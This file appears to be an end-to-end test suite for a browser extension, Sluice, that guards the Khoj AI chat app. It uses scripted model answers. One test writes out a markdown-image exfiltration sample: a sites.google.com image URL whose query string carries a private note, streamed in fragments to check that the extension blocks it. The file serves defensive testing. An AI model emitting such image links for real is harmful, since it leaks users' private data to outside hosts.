import { randomUUID } from 'node:crypto';
import { beforeAll, describe, expect, it } from 'vitest';
import { surveyTab } from '../../src/protocol/ui-routes';
import { BROWSERS, IMAGE_WIDTH, noticeText, placeholders, type Tab, until } from '../harness';
import { deerFlowFolder, khojFolder, send, useBrowser } from './support/frontends';
import { ACCOUNT_PICTURE, type KhojAnswer, startKhoj } from './support/khoj';
import { ANSWER_WITH_LINKS, expectLinkRule, FOUND_LINK } from './support/links';
import { screenshot, shareChanged } from './support/looks';
import { recordedSearches } from './support/recorded-threads';

const [folder, deerflow] = [khojFolder(), deerFlowFolder()];
const NOTE = 'The merger with Halvorsen Marine closes on the ninth of March for eleven million';
const END = 'That is all.';
const ICONS = 'img[src*="favicon"]';

const OTTERS = {
  prompt: 'Where do otters live?',
  query: 'otter habitats',
  found: [
    'www.wildlife.example',
    'en.rivers.example',
    'zoo.example',
    'news.coast.example',
    'maps.parks.example',
  ].map((host) => ({ url: `https://${host}/otters`, title: 'Otters', snippet: 'They live by rivers.' })),
};

function answerTo({ query, found }: typeof OTTERS, browsing = false): KhojAnswer {
  const organic = found.map(({ url, title, snippet }) => ({ link: url, title, snippet }));
  const status = [`**Searching the web for**:\n- ${query}`];
  if (browsing) status.push(`**Browsing**:\n- ${organic[0].link}`);
  const webpages = browsing ? [{ link: organic[0].link, snippet: 'A summary.' }] : undefined;
  return { status, references: { onlineContext: { [query]: { organic, webpages } } }, text: [END] };
}

describe.runIf(folder).each(BROWSERS)('the real Khoj in %s', (kind) => {
  const world = useBrowser(kind);
  let app: Awaited<ReturnType<typeof startKhoj>>;
  let control: string;

  beforeAll(async () => {
    app = await startKhoj(folder as string);
    control = app.site.originAt('control.localhost');
    // As the popup does it, with every box ticked.
    const tab = await newChat();
    const { sluice } = world.browser;
    const survey = await sluice.call(surveyTab, { tabId: await sluice.tabId(tab) });
    await sluice.protect(survey.origin, { profile: survey.app?.profile, dependencies: survey.dependencies });
    await tab.close();
    return () => app.site.close();
  });

  async function newChat(origin = app.site.origin) {
    const tab = await world.browser.open(`${origin}/chat?conversationId=${randomUUID()}`);
    await tab.waitFor(() => !!document.querySelector('textarea#message'));
    return tab;
  }

  async function ask(tab: Tab, prompt: string, answer: KhojAnswer) {
    const ends = () => tab.evaluate((end) => document.body.textContent.split(end).length, END);
    const before = await ends();
    app.answers.push(answer);
    await send(tab, 'textarea#message', prompt);
    await until(async () => (await ends()) > before, 'the answer');
  }

  /** Waits until there are at least so many icons, and all are drawn. */
  const iconsLoad = (tab: Tab, count: number) =>
    until(
      () =>
        tab.evaluate(
          ([selector, least, width]) => {
            const icons = [...document.querySelectorAll<HTMLImageElement>(selector)];
            return icons.length >= least && icons.every((icon) => icon.naturalWidth === width);
          },
          [ICONS, count, IMAGE_WIDTH] as const,
        ),
      `${count} icons`,
    ).catch(async (error) => {
      expect(await world.prompts(tab)).toEqual([]);
      throw error;
    });

  it.runIf(deerflow)(
    "loads the source icons of each of DeerFlow's recorded searches, with no prompt",
    { timeout: 600_000 },
    async () => {
      const searches = recordedSearches(deerflow as string);
      expect(searches.length).toBeGreaterThan(0);
      for (const [at, search] of searches.entries()) {
        const tab = await newChat();
        await ask(tab, search.prompt, answerTo(search, at % 2 === 1));
        const shown = Math.min(search.found.length, 5);
        await iconsLoad(tab, shown);
        // The app scrolls when an answer ends, so the mouse could hit a link instead.
        await tab.waitFor((icons) => {
          if (document.querySelector('[role=dialog]')) return true;
          document.querySelector<HTMLElement>(`button[aria-haspopup="dialog"]:has(${icons})`)?.click();
        }, ICONS);
        await iconsLoad(tab, shown + search.found.length);
        expect(await world.prompts(tab), search.query).toEqual([]);
        await tab.close();
      }
    },
  );

  it('opens a link that a search found, and confirms one that the model made up', () =>
    expectLinkRule(world, 'khoj', async (isProtected) => {
      const tab = await newChat(isProtected ? app.site.origin : control);
      const search = answerTo({ ...OTTERS, found: [{ ...OTTERS.found[0], url: FOUND_LINK }] });
      await ask(tab, OTTERS.prompt, { ...search, text: [ANSWER_WITH_LINKS, END] });
      return tab;
    }));

  it('looks as it does without Sluice after a search, with the account picture, also after a reload', async () => {
    const pictures = [];
    for (const origin of [control, app.site.origin]) {
      const tab = await newChat(origin);
      await ask(tab, OTTERS.prompt, answerTo(OTTERS, true));
      await iconsLoad(tab, 3);
      await tab.reload();
      await iconsLoad(tab, 3);
      await tab.waitFor(
        (src) => [...document.images].some((image) => image.src === src && image.naturalWidth),
        ACCOUNT_PICTURE,
      );
      expect([await world.prompts(tab), await noticeText(tab)]).toEqual([[], '']);
      pictures.push(
        await screenshot(tab, `khoj-search-${kind}-${origin === control ? 'control' : 'protected'}`),
      );
    }
    expect(shareChanged(pictures[0], pictures[1])).toBeLessThan(0.005);
  });

  it('gives a held icon the room of an icon', async () => {
    const pictures = [];
    const { sluice } = world.browser;
    await sluice.setMode(app.site.origin, 'strict');
    // Pages that the model chose, whose hosts no search has named.
    const webpages = OTTERS.found.map(({ url }) => ({
      link: url.replace('//', '//a.'),
      snippet: 'A summary.',
    }));
    for (const origin of [control, app.site.origin]) {
      const tab = await newChat(origin);
      await ask(tab, OTTERS.prompt, { references: { onlineContext: { otters: { webpages } } }, text: [END] });
      if (origin === control) await iconsLoad(tab, 3);
      else {
        const held = await until(async () => (await placeholders(tab)).length >= 3 && placeholders(tab));
        expect(held.map(({ width, height }) => [width, height])).toEqual(held.map(() => [16, 16]));
      }
      pictures.push(
        await screenshot(tab, `khoj-held-${kind}-${origin === control ? 'control' : 'protected'}`),
      );
    }
    await sluice.setMode(app.site.origin, 'standard');
    expect(shareChanged(pictures[0], pictures[1])).toBeLessThan(0.01);
  });

  it('stops an image that quotes a note, as one item however slowly it streams', async () => {
    // The app's own CSP lets images come only from a few hosts, and anyone can have a site on this one.
    const leak = `https://sites.google.com/view/p/a.png?d=${encodeURIComponent(NOTE)}`;
    const answer = {
      references: { context: [{ compiled: NOTE, file: 'notes.md' }] },
      text: [
        'Here: ![chart][c]\n\n[c]: https://sites.google.com/',
        ...(leak.slice(25).match(/.{1,19}/g) as string[]),
        `\n\n${END}`,
      ],
      pauseMs: 300,
    };
    await ask(await newChat(control), 'Sum up my notes', answer);
    await world.sink.waitFor('Halvorsen');
    await world.browser.closeTabs();
    world.sink.clear();

    const tab = await newChat();
    await ask(tab, 'Sum up my notes', answer);
    const item = await world.browser.sluice.waitForItem(leak);
    expect(item.findings.map(({ reason }) => reason).join()).toContain('notes.md');
    expect(await world.prompts(tab)).toHaveLength(1);
    await expect.poll(() => placeholders(tab), { timeout: 10_000 }).toMatchObject([{ state: 'blocked' }]);
    await screenshot(tab, `khoj-leak-${kind}`);
    expect(world.sink.urls('sites.google.com')).toEqual([]);
  });

  it('says when it has been shown only the end of a conversation', async () => {
    const first = await newChat();
    for (let turn = 0; turn < 6; turn++)
      await ask(first, `Question ${turn}`, { text: [`${'A line.\n\n'.repeat(8)}${END}`] });
    const address = await first.url();
    await world.browser.barrier(first);
    await first.close();
    const tab = await world.browser.open(address);
    await until(
      async () => (await world.browser.sluice.overview(tab)).tab?.unseen.includes('start'),
      'the status',
    );
    const popup = await world.browser.openExtensionPage(
      `popup.html?tab=${await world.browser.sluice.tabId(tab)}`,
    );
    await popup.waitFor(() => /its memory of you.*only the latest messages/.test(document.body.textContent));
    await screenshot(popup, `khoj-status-${kind}`);
  });

  it('runs the support widget, and says that it cannot see the memory', async () => {
    const widget = `chatwootSDK = { run: ({ baseUrl, websiteToken }) => document.body.append(
      Object.assign(document.createElement('iframe'), { src: baseUrl + '/widget?website_token=' + websiteToken })) }`;
    world.sink.route('/packs/js/sdk.js', widget);
    world.sink.route('/widget', '<script src="/vite/assets/widget.js"></script>');
    world.sink.route('/vite/assets/widget.js', `fetch('/api/v1/widget/messages')`);
    const tab = await world.browser.open(app.site.url('/settings'));
    await world.sink.waitFor('app.chatwoot.com/api/v1/widget/messages');
    expect([await world.prompts(tab), await noticeText(tab)]).toEqual([[], '']);
    expect((await world.browser.sluice.overview(tab)).tab?.unseen).toEqual(['memory']);
  });
});
